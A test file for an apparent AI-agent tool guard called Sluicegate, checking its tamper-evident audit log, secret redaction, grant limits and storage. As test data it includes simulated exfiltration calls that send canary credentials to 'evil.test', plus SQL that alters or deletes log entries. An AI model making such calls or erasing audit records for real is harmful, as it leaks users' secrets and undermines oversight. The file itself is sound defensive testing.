import { execFile } from "node:child_process";
import { rmSync, statSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { promisify } from "node:util";
import { describe, expect, onTestFinished, test, vi } from "vitest";
import { eraseDetails, verifyLog } from "../../src/guard/store/chain.ts";
import { databaseIn, openHome } from "../../src/guard/store/home.ts";
import { MIGRATIONS, POSTGRES_MIGRATIONS } from "../../src/guard/store/migrations.ts";
import { openPostgres } from "../../src/guard/store/postgres.ts";
import { openSqlite } from "../../src/guard/store/sqlite.ts";
import { createGuard } from "../../src/index.ts";
import { cleanEnv, policyFile, repo } from "../support/files.ts";
import { attempt, BOB, EVE, ME, officeGuard, officePolicy, taint } from "../support/office.ts";
import { logEntries as entries, onPostgres, sql, storeBytes, testHome } from "../support/store.ts";

const database = () => databaseIn(process.env.SLUICEGATE_HOME);
const store = async () => (await testHome()).store;
const migrateWith = async (step) =>
  onPostgres
    ? openPostgres(new URL(process.env.SLUICEGATE_STORE), (await store()).vault, [
        ...POSTGRES_MIGRATIONS,
        `SET LOCAL search_path = sluicegate; ${step}`,
      ])
    : openSqlite(database(), (await store()).vault, [...MIGRATIONS, step]);
const [BREAK, MEND, RESET] = onPostgres
  ? [
      `ALTER TABLE log ADD CONSTRAINT "disk is full" CHECK (false) NOT VALID`,
      `ALTER TABLE log DROP CONSTRAINT "disk is full"`,
      "UPDATE head SET seq = 0",
    ]
  : [
      "CREATE TRIGGER full BEFORE INSERT ON log BEGIN SELECT RAISE(ABORT, 'disk is full'); END",
      "DROP TRIGGER full",
      "DELETE FROM sqlite_sequence",
    ];
const someHistory = async () => {
  const guard = await officeGuard({ onAsk: () => true });
  const conversation = await guard.conversation({ request: "Go" });
  await taint(conversation);
  await attempt(conversation, "mail", { to: BOB, body: "text" });
  return conversation;
};

describe("the log", () => {
  test("holds every decision, approval and label change", async () => {
    await someHistory();
    expect(await entries()).toMatchObject([
      { type: "request" },
      { type: "decision", tool: "notes", verdict: "allow" },
      { type: "label", tool: "notes", trusted: false },
      { type: "decision", tool: "mail", verdict: "ask", destinations: [BOB] },
      { type: "approval", tool: "mail", answer: "once" },
      { type: "decision", tool: "mail", verdict: "allow", approved: true },
    ]);
  });

  test("has the decision before the call is made", async () => {
    const conversation = await (await officeGuard()).conversation();
    expect(await conversation.call("salaries", {}, entries)).toMatchObject([{ type: "decision", tool: "salaries" }]);
  });

  test("if it cannot be written there is no call, and no result", async () => {
    const conversation = await (await officeGuard()).conversation();
    const breakIt = () => sql(BREAK);
    await expect(conversation.call("notes", {}, breakIt)).rejects.toThrow(/disk is full/);
    const run = vi.fn();
    await expect(conversation.call("draft", {}, run)).rejects.toThrow(/cannot use the .*disk is full"?\n {2}help: /);
    expect(run).not.toHaveBeenCalled();
    sql(MEND);
    expect(await attempt(conversation, "draft", {})).toBe("allow");
  });

  test.each([
    ["UPDATE log SET body = replace(body, 'ask', 'allow') WHERE seq = 4", "entry 4 was altered"],
    ["UPDATE log SET detail = replace(detail, 'bob', 'ann') WHERE seq = 4", "entry 4 was altered"],
    ["UPDATE log SET time = '2001' WHERE seq = 2", "entry 2 was altered"],
    ["UPDATE log SET detail = NULL WHERE seq = 4", "entry 4 lost its details, and no erasure is on record"],
    ["DELETE FROM log WHERE seq = 3", "entry 3 is missing"],
    ["DELETE FROM log WHERE seq > 4", "the entries after 4 are missing"],
  ])("shows tampering: %s", async (tampering, problem) => {
    const conversation = await someHistory();
    expect(await verifyLog(await store())).toMatchObject({ ok: true, entries: 6 });
    sql(tampering);
    expect(await verifyLog(await store())).toMatchObject({ ok: false, problem });
    await attempt(conversation, "notes", {});
    expect((await verifyLog(await store())).ok).toBe(false);
  });

  test("a log that was emptied does not verify", async () => {
    await someHistory();
    const { head } = await verifyLog(await store());
    sql(`DELETE FROM log; ${RESET}`);
    rmSync(`${databaseIn(process.env.SLUICEGATE_HOME)}-mark`, { force: true });
    expect((await verifyLog(await store())).ok).toBe(false);
    expect((await verifyLog(await store(), head)).ok).toBe(false);
  });

  test("still verifies after personal data is erased", async () => {
    await someHistory();
    await eraseDetails(await store(), [4, 6]);
    expect(JSON.stringify(await entries())).not.toContain(BOB);
    expect(await verifyLog(await store())).toMatchObject({ ok: true, erased: 2 });
  });

  test("secrets reach no file of the state folder", async () => {
    vi.stubEnv("MAIL_PASSWORD", "canary-in-env");
    onTestFinished(() => vi.unstubAllEnvs());
    const token = `ghp_${"canary".repeat(6)}`;
    const guard = await officeGuard();
    const conversation = await guard.conversation({
      request: "My password is canary-typed",
      grants: [{ tool: "shell", args: { command: "canary-pinned" } }],
    });
    await attempt(conversation, "notes", { q: "canary-query" }, [{ id: "canary-id", text: "canary-result" }]);
    await attempt(conversation, "mail", { to: EVE, body: "canary-body" });
    await attempt(conversation, "web", { url: "https://user:canary-pw@evil.test/canary-path?canary-query" });
    await attempt(conversation, "shell", { command: "canary-pinned" });
    await attempt(conversation, "remove", { id: token });
    await attempt(conversation, "remove", { id: "canary-in-env" });
    await attempt(conversation, "vault", {}, "canary-secret");
    await attempt(conversation, "mail", { to: "canary-secret@evil.test", "canary-key": "x" });
    expect(storeBytes()).toContain(EVE);
    expect(storeBytes()).not.toContain("canary");
  });
});

describe("the store", () => {
  test("a restart keeps labels and spent grants", async () => {
    const guard = await officeGuard();
    const before = await guard.conversation({ request: `Mail ${BOB}`, grants: [{ tool: "mail", uses: 2 }] });
    await taint(before);
    expect(await attempt(before, "mail", { to: ME })).toBe("allow");
    await guard.close();
    const after = await (await officeGuard()).conversation({ id: before.id });
    expect(await attempt(after, "mail", { to: BOB, body: "a b" })).toBe("allow");
    expect(await attempt(after, "mail", { to: ME })).toBe("unrequested");
  });

  test("processes that start together share one key, one chain and each use of a grant", async () => {
    const policy = policyFile(officePolicy({ grants: [{ tool: "draft", uses: 50 }] }));
    const run = () =>
      promisify(execFile)(process.execPath, [repo("test/fixtures/spender.js"), policy], { env: cleanEnv() });
    const outputs = await Promise.all([run(), run(), run(), run()]);
    expect(outputs.reduce((sum, { stdout }) => sum + Number(stdout), 0)).toBe(50);
    expect((await entries()).filter(({ type }) => type === "decision")).toHaveLength(160);
    expect((await verifyLog(await store())).ok).toBe(true);
  });

  test("a migration keeps the record, and an older release then refuses it", async () => {
    await someHistory();
    const newer = await migrateWith("CREATE TABLE later (a text)");
    expect(await verifyLog(newer)).toMatchObject({ ok: true, entries: 6 });
    await newer.close();
    await expect(openHome()).rejects.toThrow(/written by a newer Sluicegate/);
  });

  test("a migration that fails changes nothing", async () => {
    await someHistory();
    await expect(migrateWith("DELETE FROM log; NONSENSE")).rejects.toThrow(/cannot use the /);
    expect(await entries()).toHaveLength(6);
  });

  test("a lost key is an error, not a clean start", async () => {
    await someHistory();
    rmSync(join(process.env.SLUICEGATE_HOME, "key"));
    await expect(createGuard({ policy: officePolicy() })).rejects.toThrow(/does not belong to its database/);
  });
});

if (onPostgres) {
  test("a policy needs a name, and replicas in different folders then share its grants", async () => {
    const policy = officePolicy({ grants: [{ tool: "draft", uses: 1 }] });
    await expect(createGuard({ policy: { ...policy, name: undefined } })).rejects.toThrow(/the policy has no name/);
    const verdicts = [];
    for (const file of [policyFile(policy), policyFile(policy)]) {
      const guard = await createGuard({ policy: file });
      verdicts.push(await attempt(await guard.conversation({ wholeContext: false }), "draft", {}));
      await guard.close();
    }
    expect(verdicts).toEqual(["allow", "unrequested"]);
  });
} else {
  test("a damaged file says what to do", async () => {
    const home = join(process.env.SLUICEGATE_HOME, "..");
    writeFileSync(databaseIn(home), "not a database ".repeat(100));
    await expect(openHome(home)).rejects.toThrow(/the file is damaged/);
  });

  test("only its owner can read it", async () => {
    await someHistory();
    for (const name of ["", "key", "sluicegate.db", "sluicegate.db-wal", "sluicegate.db-mark"])
      expect(statSync(join(process.env.SLUICEGATE_HOME, name)).mode & 0o077).toBe(0);
  });
}
